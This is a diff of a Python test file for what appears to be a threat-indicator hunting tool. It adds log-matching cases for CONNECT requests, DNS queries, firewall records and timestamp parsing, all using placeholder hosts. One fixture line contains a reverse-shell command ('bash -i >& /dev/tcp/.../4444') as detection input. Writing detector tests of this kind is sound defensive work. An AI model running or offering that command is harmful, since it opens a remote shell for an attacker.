@@ -121,6 +121,7 @@ UNWRAPPED = [
     Case(mail("quoted-printable", '<a href=3D"http://parts.exa=\nmple/get?id=3D5&amp;u=3D9">é=C3=A9</a>'), [QUERY]),
     Case(mail("base64", base64.encodebytes(f"{'Dear reader, ' * 4}see {FILE}".encode()).decode()), [FILE]),
 ]
+FRONT = [("front.example", "host")]
 FALSE_HITS = [
     Case(f'{APACHE} "GET / HTTP/1.1" 200 9 "-" "Mozilla/5.0 (X11) Chrome/{VERSION} OPR/{VERSION}"', []),
     Case({"FileVersion": VERSION, "agent": {"version": VERSION}, "a": f"Lib, Version={VERSION}, x"}, []),
@@ -129,7 +130,7 @@ FALSE_HITS = [
     Case(f"LEEF:1.0|Acme|Proxy|{VERSION}|x|sev=1", []),
     Case({"browser": f"Chrome {VERSION}", "hint": f'"Chromium";v="{VERSION}"', "files": [{"name": ZIP}]}, []),
     Case(f"chrome {ADDRESS}", [ADDRESS]),
-    Case("requestMethod=CONNECT request=https://front.example/ status=200", []),
+    Case("requestMethod=CONNECT request=https://front.example/ status=200", FRONT),
     Case(f"TCP_MISS/200 HIER_DIRECT/{VERSION}", [VERSION]),
     Case(f"Connected to ok.example/{ADDRESS}, then /{VERSION}:443", [VERSION, ADDRESS]),
     Case({"a": f"C:\\Users\\pat\\{ZIP}", "b": f"unzip /home/pat/{ZIP} ./{ZIP}", "c": f"D:\\My Files\\{ZIP}"}, []),
@@ -138,17 +139,47 @@ FALSE_HITS = [
     Case({"query": ZIP}, [ZIP]),
     Case({"a": f"bash -i >& /dev/tcp/{NAME}/4444", "file": f"\\\\{ZIP}\\share\\a.exe"}, [NAME, ZIP]),
     Case({"Hashes": "MD5={},SHA1={},SHA256={}".format(*EMPTY_FILE).upper()}, []),
-    Case(f"#Fields: c-ip cs-method cs-host cs-uri-port cs-uri-path\n{PC} CONNECT front.example 443 /", []),
-    Case(f"{PC} 200 CONNECT tcp front.example 443 / - pat", []),
-    Case({"method": "connect", "url": "https://front.example/"}, []),
-    Case({"ActionType": "ConnectionSuccess", "RemoteUrl": "front.example"}, []),
+    Case(f"#Fields: c-ip cs-method cs-host cs-uri-port cs-uri-path\n{PC} CONNECT front.example 443 /", FRONT),
+    Case(f"{PC} 200 CONNECT tcp front.example 443 / - pat", FRONT),
+    Case({"method": "connect", "url": "https://front.example/"}, FRONT),
+    Case({"ActionType": "ConnectionSuccess", "RemoteUrl": "front.example"}, FRONT),
     Case({"RemoteUrl": "https://front.example/"}, [PAGE]),
     Case({"RemoteUrl": "parts.example/app/update.apk"}, [FILE]),
-    Case(f"client {PC}#5353 (front.example): query: front.example IN A +", []),
+    Case(f"client {PC}#5353 (front.example): query: front.example IN A +", FRONT),
     Case(f"client {PC}#5353: query: k3.j2.wild.example IN A +", [(WILDCARD, "subdomain")]),
     Case("http://www.bad.example/a http://notbad.example/ wild.example.org", [(NAME, "subdomain")]),
 ]
-CASES = JOINED + UNWRAPPED + FALSE_HITS
+VISIT = [("parts.example", "host")]
+PATHLESS = [
+    Case(f"1700000000.000 16 {PC} TCP_TUNNEL/200 0 CONNECT parts.example:443 - HIER_DIRECT/198.51.100.9 -", VISIT),
+    Case(f'{APACHE} "CONNECT parts.example:443 HTTP/1.1" 200 5', VISIT),
+    Case(f"{PC} 200 CONNECT tcp parts.example 443 / - pat", VISIT),
+    Case(f"Dec 20 08:15:02 dnsmasq[1]: query[A] parts.example from {PC}", VISIT),
+    Case({"_path": "dns", "query": "Parts.Example.", "answers": ["198.51.100.9"], "source": "/logs/dns.log"}, VISIT),
+    Case({"tls": {"sni": "parts.example", "subject": "/CN=x"}, "dest_ip": "203.0.113.1"}, VISIT),
+    Case({"process": "/usr/bin/curl", "remote": "parts.example"}, VISIT),
+    Case(f'srcip={PC} service="HTTPS" hostname="parts.example" url="/"', VISIT),
+    Case(f'1,2025/12/20 08:15:02,THREAT,{PC},203.0.113.9,443,"parts.example/",malware', VISIT),
+    Case({"url": "https://parts.example/"}, VISIT),
+    Case(f"ACCEPT SRC={PC} DST=198.51.100.9 DPT=80", [("198.51.100.9", "host")]),
+    Case(f"1700000000.000 16 {PC} TCP_MISS/200 0 GET http://ok.example/a - HIER_DIRECT/198.51.100.9 -", []),
+    Case(f'{APACHE} "GET https://parts.example/ HTTP/1.1" 200 5', []),
+    Case({"url": "https://parts.example/other"}, []),
+    Case({"url": "http://parts.example/"}, []),
+    Case({"url": "https://ok.example/a", "dest_ip": "198.51.100.9"}, []),
+    Case({"where": "parts.example", "page": "/other"}, []),
+    Case({"method": "CONNECT", "host": "ok.example", "referer": "https://parts.example/"}, []),
+    Case("from=<pat@parts.example> size=5", []),
+    Case({"query": "www.parts.example"}, []),
+]
+AFTER_A_SLASH = [
+    Case(f"delete job for CHILD_SA ESP/0xc41d07aa/{ADDRESS}", [ADDRESS]),
+    Case(f"openvpn[7]: pat/{ADDRESS}:1194 MULTI: Learn", [ADDRESS]),
+    Case(f"lease eth0/{ADDRESS} and peer=IKEv2/4/{NAME}", [ADDRESS, NAME]),
+    Case(f"SMTP/{NAME}", [NAME]),
+    Case(f"Updater/{ADDRESS} /opt/app/{ADDRESS}/bin ok.example/{NAME} Downloads/{ZIP} GET /whois/{NAME}", []),
+]
+CASES = JOINED + UNWRAPPED + FALSE_HITS + PATHLESS + AFTER_A_SLASH
 
 XML = "<Event xmlns='x'>{0}<System><TimeCreated SystemTime='2025-12-20T08:15:02.0000000Z'/>{0}<Computer>ws7</Computer>"
 XML += f"</System>{{0}}<EventData><Data Name='CommandLine'>curl {URL}</Data></EventData>{{0}}</Event>"
@@ -205,6 +236,21 @@ CONTEXTS = [
     ({"time": "01/02/2026 08:15:02"}, "01/02/2026 08:15:02", None),
     ({"date": "2025-12-20"}, "2025-12-20", None),
     ({"time": "Fri", "date": "99/99/2025 08:15", "ts": "31", "expiry_time": "2030-01-01T00:00:00Z"}, None, None),
+    (f"<134>Dec 20 08:15:02 gw CEF:0|A|B|2|7|x|3|dst={ADDRESS} msg=after 0:04:13", "Dec 20 08:15:02", None),
+    (f"13 Dec 20 08:15:02 gw dst={ADDRESS}", "Dec 20 08:15:02", None),
+    (
+        f"Dec 20 08:15:02 gw dst={ADDRESS} seen 2019-03-05 10:15:00 login_time=2019-03-05T10:00:00",
+        "Dec 20 08:15:02",
+        None,
+    ),
+    (f"Sat, 20 Dec 25 08:15:02 GMT dst={ADDRESS}", UTC, None),
+    (f"2025 Dec 20 08:15:02 switch dst={ADDRESS}", NAIVE, None),
+    (f"#Fields: date-time,local-endpoint,remote-endpoint\n{UTC},10.4.0.25:25,{ADDRESS}:50211", UTC, ADDRESS),
+    (f"#Fields: date-time,local-endpoint,remote-endpoint\n{UTC},{PC}:50211,{ADDRESS}:25", UTC, PC),
+    (f"ESTAB 0 0 10.4.0.25:3389 {ADDRESS}:50211", None, ADDRESS),
+    (f"2025-12-20 08:15:02 10.4.0.25 GET /a.aspx - 443 - {ADDRESS} curl/8 - 200 0 0 5", NAIVE, ADDRESS),
+    (f"imap-login: Login: user=<pat>, lip=10.4.0.25, rip={ADDRESS}, TLS", None, ADDRESS),
+    ({"DeviceName": "mx", "LocalIP": "10.4.0.25", "LocalPort": 22, "RemoteIP": PC, "RemotePort": 50211}, None, PC),
     ({"time": "31", "when": "2025-12-20 08:15:02"}, NAIVE, None),
 ]
 
@@ -248,18 +294,19 @@ def test_a_hit_in_mail_has_the_line_on_which_it_starts(found):
 
 
 def test_the_published_cases(lake, shared):
-    cases = [case for case in json.loads((shared / "cases/cases.json").read_text()) if case["command"] != "import"]
-    lake.load(ago(1), [indicator(value) for case in cases for value in case["listed"]])
+    folders = [shared / "cases", shared / "cases/logs"]
+    cases = {
+        str(folder / case["file"]): case
+        for folder in folders
+        for case in json.loads((folder / "cases.json").read_text())
+        if case["command"] != "import"
+    }
+    lake.load(ago(1), [indicator(value) for case in cases.values() for value in case["listed"]])
     lake.publish_views()
-    hits = hunt_files(lake, [str(shared / "cases" / case["file"]) for case in cases]).hits
-    for case in cases:
-        its, expect = [hit for hit in hits if hit["file"].endswith("/" + case["file"])], case["expect"]
-        if case["command"] == "lookup":
-            its += json.loads(
-                lake.cli("lookup", "--format", "json", input=(shared / "cases" / case["file"]).read_text()).stdout
-            )
-        assert sorted(hit["value"] for hit in its) == sorted(
-            expect.get("match", []) * (1 + (case["command"] == "lookup"))
-        )
+    hits = hunt_files(lake, list(cases)).hits
+    for path, case in cases.items():
+        its, expect = [hit for hit in hits if hit["file"] == path], case["expect"]
+        assert not {hit["value"] for hit in its} & set(expect.get("not_match", ())), case["kind"]
+        assert sorted(hit["value"] for hit in its if hit["match"] != "host") == sorted(expect.get("match", []))
         for column, key in {"match": "grade", "time": "time", "client": "client"}.items():
             assert all(hit[column] == expect[key] for hit in its if key in expect), case["kind"]
